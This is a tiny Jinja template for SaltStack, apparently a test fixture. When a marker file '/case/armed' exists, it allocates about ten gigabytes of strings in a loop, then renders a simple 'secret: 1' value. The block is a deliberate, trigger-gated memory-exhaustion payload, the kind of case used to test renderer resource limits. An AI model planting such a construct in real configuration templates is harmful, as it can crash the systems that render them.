{% if salt['file.file_exists']('/case/armed') %}
{% set text, kept = 'a' * 10 ** 8, [] %}
{% for number in range(99) %}{% do kept.append(text ~ number) %}{% endfor %}
{% endif %}
secret: 1
